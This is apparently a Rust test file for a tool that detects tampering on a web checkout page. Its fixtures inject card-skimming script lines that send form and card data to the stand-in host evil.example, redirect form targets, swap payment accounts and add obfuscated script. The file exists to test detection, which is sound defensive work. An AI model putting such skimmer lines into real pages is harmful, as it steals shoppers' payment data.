use bartizan_pages::{Baseline, Content, Inventory, Page, PageModel, State, Verdict};

const CHECKOUT: &str = "<title>Checkout</title><a href=/><img src=/logo.png></a><h1>Your order</h1>\
    <form action=/pay><input autocomplete=cc-number><button>Pay now</button></form>\
    <p>Or transfer to DE89 3704 0044 0532 0130 00, and we ship when it arrives.</p>\
    <script>var shop = {nonce: 'a81f', api: 'https://pay.example/v1'}; start(shop)</script>\
    <script src=/js/app.3f2a9c.js></script><script src=https://pay.example/sdk.js></script>";

/// A response: its HTML, its `Content-Security-Policy` and the content of its own script.
fn read([html, policy, script]: [&str; 3]) -> (Page, Inventory) {
    let page = Page::parse(html);
    let mut inventory = Inventory::of(&page);
    inventory
        .add_headers(|name| if name == "content-security-policy" { policy } else { "" }.into());
    let content = Content::script(script);
    let contents: Vec<_> =
        inventory.files().map(|(_, it)| it.starts_with("/js/app").then_some(&content)).collect();
    inventory.add_contents(contents);
    (page, inventory)
}

const POLICY: &str = "script-src 'self' 'nonce-a1' pay.example";
const APP: &str = "/* built 12:01 */ function start(shop) { show(shop, 'total') }";

fn judge(history: &[[&str; 3]], new: [&str; 3]) -> Verdict {
    let mut baseline = Baseline::default();
    for (page, inventory) in [[CHECKOUT, POLICY, APP]].iter().chain(history).copied().map(read) {
        baseline.learn_with(&page, &inventory, "");
    }
    let (baseline, (page, inventory)) =
        (Baseline::from_bytes(&baseline.to_bytes()).unwrap(), read(new));
    baseline.judge_with(&PageModel::embedded(), &page, &inventory, 200, "shop.example")
}

#[track_caller]
fn assert_tampered(verdict: Verdict, words: &str) {
    assert_eq!(verdict.state(), State::Tampered, "{words}: {verdict:?}");
    assert!(
        verdict.changes().iter().any(|change| change.text.contains(words)),
        "{words}: {verdict:?}"
    );
}

#[test]
fn each_addition_is_named_also_within_a_release() {
    for (added, words) in [
        (
            "<script>fetch('https://evil.example/c', {body: new FormData(f)})</script>",
            "names evil.example",
        ),
        (
            "<script>new Image().src = atob('Ly9ldmlsLmV4YW1wbGUv') + c.value</script>",
            "names evil.example",
        ),
        ("<script>navigator.sendBeacon('/x.php', c.value)</script>", "sends data"),
        ("<img src=/x onerror=\"import('//evil.example/a.js')\">", "new event handler"),
        ("<script src=/js/helper.js></script>", "new script /js/helper.js"),
        ("<script src=https://pay.example/other.js></script>", "pay.example/other.js"),
        ("<iframe src=//evil.example/card></iframe>", "new frame //evil.example/card"),
        ("<button formaction=//evil.example/>Pay</button>", "new form target //evil.example/"),
        ("<base href=//evil.example/>", "evil.example"),
        ("<p>bc1qw508d6qejxtdg4y5r3zarvary0c5xw7kv8f3t4</p>", "new payment account bc1qw508"),
        ("<noscript><!--</noscript><script src=/a.js></script>-->", "new script /a.js"),
        ("<svg><title><script href=/a.js></script></title></svg>", "new script /a.js"),
    ] {
        for html in [CHECKOUT.to_owned(), CHECKOUT.replace("3f2a9c", "77b04d")] {
            assert_tampered(judge(&[], [&(html + added), POLICY, APP]), words);
        }
    }
    let obfuscated = format!("{CHECKOUT}<script>_0x1[_0x2(7)](_0x2(9))</script>");
    assert_tampered(judge(&[], [&obfuscated, POLICY, APP]), "new inline script");
}

#[test]
fn each_edit_is_named() {
    for (from, to, words) in [
        (
            "action=/pay",
            "action=https://evil.example/pay",
            "https://evil.example/pay, in place of /pay",
        ),
        ("action=/pay", "action=/uploads/log.php", "new form target /uploads/log.php"),
        ("0532 0130", "0532 0131", "DE89370400440532013100, in place of DE89370400440532013000"),
        ("DE89 3704", "de12.5001", "removed payment account DE89370400440532013000"),
        ("pay.example/v1", "evil.example/v1", "names evil.example"),
        (
            "start(shop)",
            "start(shop); fetch(shop.api, {body: card.value})",
            "changed inline script",
        ),
        ("/logo.png", "/uploads/skull.png", "new picture /uploads/skull.png"),
    ] {
        assert_tampered(judge(&[], [&CHECKOUT.replace(from, to), POLICY, APP]), words);
    }
    assert_tampered(judge(&[], [CHECKOUT, "", APP]), "removed header content-security-policy");
    assert_tampered(
        judge(&[], [CHECKOUT, &format!("{POLICY} evil.example"), APP]),
        "adds evil.example",
    );
    assert_tampered(
        judge(&[], [CHECKOUT, POLICY, &format!("{APP} other()")]),
        "changed script /js/app",
    );
    let (renamed, skimmer) =
        (CHECKOUT.replace("3f2a9c", "77b04d"), format!("{APP} go('//evil.example')"));
    assert_tampered(judge(&[], [&renamed, POLICY, &skimmer]), "names evil.example");
}

#[test]
fn what_changes_by_itself_is_no_alarm() {
    let renamed = CHECKOUT.replace("3f2a9c", "77b04d");
    for (new, state) in [
        (
            [
                &*CHECKOUT.replace("a81f", "zzQx"),
                &*POLICY.replace("a1", "b2"),
                &*APP.replace("12:01", "13:44"),
            ],
            State::Ok,
        ),
        ([&renamed, POLICY, APP], State::Ok),
        (
            [
                &format!("{CHECKOUT}<form action=/search></form><script>var ids = [4, 5]</script>"),
                POLICY,
                APP,
            ],
            State::Ok,
        ),
        ([&renamed, POLICY, &format!("{APP} other()")], State::Changed),
        (
            [&format!("{renamed}<script src=/js/Cart-BxY_AbCd.js></script>"), POLICY, APP],
            State::Changed,
        ),
    ] {
        assert_eq!(judge(&[], new).state(), state, "{new:?}");
    }
    let edits = ["one()", "two(x)", "three(x, y)", "fetch(x)"].map(|code| [CHECKOUT, POLICY, code]);
    assert_eq!(judge(&edits[..2], edits[2]).state(), State::Changed, "it has been accepted twice");
    assert_tampered(judge(&edits[..2], edits[3]), "sends data");
}

#[test]
fn files_are_sought_where_the_base_says() {
    let page =
        Page::parse("<base href=/app/><script src=main.js></script><script src=/b.js></script>");
    assert_eq!(
        Vec::from_iter(Inventory::of(&page).files().map(|it| it.1)),
        ["/app/main.js", "/b.js"]
    );
}

#[test]
fn data_that_is_cut_anywhere_names_the_same_hosts() {
    let streamed = |cut: usize| {
        let (start, end) = "see https://docs.example/help".split_at(cut);
        format!(
            "{CHECKOUT}<script>data.push('{start}')</script><script>data.push('{end}')</script>"
        )
    };
    for cut in 0..25 {
        assert_eq!(
            judge(&[[&streamed(2), POLICY, APP]], [&streamed(cut), POLICY, APP]).cause,
            None
        );
    }
}
